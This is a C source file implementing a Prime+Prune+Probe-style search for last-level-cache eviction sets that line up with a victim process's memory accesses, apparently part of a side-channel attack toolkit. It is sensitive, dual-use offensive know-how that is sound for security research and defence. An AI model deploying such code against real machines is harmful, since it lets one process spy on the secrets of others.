// SPDX-License-Identifier: MIT
/*
 * A search in small pages that assumes nothing about the index, after Prime+Prune+Probe (Purnal et
 * al., 2021). Find lines that just fill the LLC. Fetch them, let the victim run, and see which have
 * gone: those share a set with a line of the victim's. Repeat until whole sets are known. The same
 * rounds, with lines of our own in the victim's place, then tell the sets apart.
 */
#include "blind.h"

#include <stdio.h>
#include <string.h>

#include "groups.h"
#include "reload.h"
#include "scan.h"

/* Rounds that make room for the lines that we and the kernel use all the time. */
#define LEAST_PRUNINGS 4
#define MOST_PRUNINGS 8
/* Lines of our own that join the victim's, to tell a failed search from a hidden victim. */
#define MARKERS 4
#define MAX_TARGETS 8192
#define BATCH 32

enum {
	FITTING,
	SPARE,
	SUSPECTS,
	RIVALS,
	TARGETS,
	SOME_SETS,
	ONE_SET,
	DISCARDED,
};

static const char *pool, *base;
static const uint32_t *intruders;
static uint32_t intruder_count;
static void (*victim)(void);

/* Half as much again as the LLC overfills nearly every set. */
static size_t filled_bytes(void)
{
	return llc_bytes() / 2 * 3;
}

void blind_open(void)
{
	pool = groups_open(filled_bytes() + (MARKERS + 1) * PAGE_BYTES);
}

static void victim_and_markers(void)
{
	victim();
	for (size_t marker = 0; marker < MARKERS; marker++)
		fetch_line(base + filled_bytes() + marker * PAGE_BYTES);
	fence();
}

static void own_lines(void)
{
	for (uint32_t line = 0; line < intruder_count; line++) {
		fetch_line(base + intruders[line]);
		fence();
		drop_line(base + intruders[line]);
		fence();
	}
}

static uint32_t prune(int group, int excess)
{
	group_fetch(group);
	return group_sift(group, excess);
}

/* False if lines keep going with no victim, as when they move from set to set. */
static bool find_fitting(uint32_t lines)
{
	uint32_t few = 8 + lines / 4096;
	int round = 1;

	prune(FITTING, SPARE);
	while (prune(FITTING, SUSPECTS) > few || round < LEAST_PRUNINGS)
		if (++round > MOST_PRUNINGS)
			return false;
	group_clear(SUSPECTS);
	return true;
}

/* Leaves whole sets in RIVALS. `targets` gets further lines of those sets; returns how many. */
static uint32_t find_rivals(uint32_t *targets)
{
	uint32_t count;

	group_collect(FITTING, SUSPECTS, victim_and_markers);
	/* What went for another reason fills no set, and so does not go again. */
	group_collect(SUSPECTS, RIVALS, victim_and_markers);
	prune(SPARE, DISCARDED);
	group_fetch(SPARE);
	group_fetch(RIVALS);
	group_sift(SPARE, TARGETS);
	group_flush(RIVALS);
	count = group_list(TARGETS, targets, MAX_TARGETS);
	groups_narrow(RIVALS);
	return count;
}

static bool take_sets(int from, int to, const uint32_t *targets, uint32_t count)
{
	intruders = targets;
	intruder_count = count;
	group_clear(to);
	return group_collect(from, to, own_lines);
}

/* `watch` takes the set of `target`, if it is whole and has the most matches so far. */
static void try_set(uint32_t target, struct watch *watch, const struct method *method,
		    struct service *service)
{
	static uint32_t lines[MAX_WAYS + 1], best[MAX_WAYS + 1];
	struct eviction_set set = { base, lines, group_list(ONE_SET, lines, MAX_WAYS) };

	lines[set.ways] = target;
	if (set_works(&set)) {
		unsigned int matches = matches_in(set, method, service, victim);

		/* The search ends at the first good set, and a busy one can pass once by chance. */
		if (matches >= method->enough_matches)
			matches = matches_in(set, method, service, victim);
		if (matches >= watch->matches) {
			watch->set = set;
			watch->set.lines = memcpy(best, lines, sizeof(lines));
			watch->matches = matches;
			watch->found = matches >= method->enough_matches;
		}
	}
	for (uint32_t way = 0; way <= set.ways; way++)
		drop_line(base + lines[way]);
	fence();
}

static void search(uint32_t first, uint32_t stride, struct watch *watch,
		   const struct method *method, struct service *service)
{
	static uint32_t targets[MAX_TARGETS];
	uint32_t count = filled_bytes() / stride;

	base = pool + first;
	groups_span(FITTING, base, stride, count);
	method->request(service, 0);
	count = find_fitting(count) ? find_rivals(targets) : 0;
	for (uint32_t start = 0; start < count && !watch->found; start += BATCH) {
		uint32_t end = start + BATCH < count ? start + BATCH : count;

		if (!take_sets(RIVALS, SOME_SETS, &targets[start], end - start))
			continue;
		for (uint32_t next = start; next < end && !watch->found; next++)
			if (take_sets(SOME_SETS, ONE_SET, &targets[next], 1))
				try_set(targets[next], watch, method, service);
	}
}

struct watch blind_search(const struct method *method, struct service *service,
			  void (*run_victim)(void))
{
	static const uint32_t any_lines[] = { 0, LINE_BYTES, 2 * LINE_BYTES };
	static char nowhere[3 * LINE_BYTES];
	struct watch watch = { .line = method->first_line };

	victim = run_victim;
	/* Where the index does keep the page offset, one line in 64 will do. So try those first. */
	for (uint32_t line = 0; pool && line < SCAN_LINES && !watch.found; line++)
		search((service->offsets[0] + (watch.line + line) * LINE_BYTES) % PAGE_BYTES,
		       PAGE_BYTES, &watch, method, service);
	if (pool && !watch.found)
		search(0, LINE_BYTES, &watch, method, service);
	watch.guessed = !watch.set.ways;
	if (watch.guessed)
		watch.set = (struct eviction_set){ nowhere, any_lines, 2 };
	else
		printf("# ways=%u\n# matches=%u\n", watch.set.ways, watch.matches);
	return watch;
}
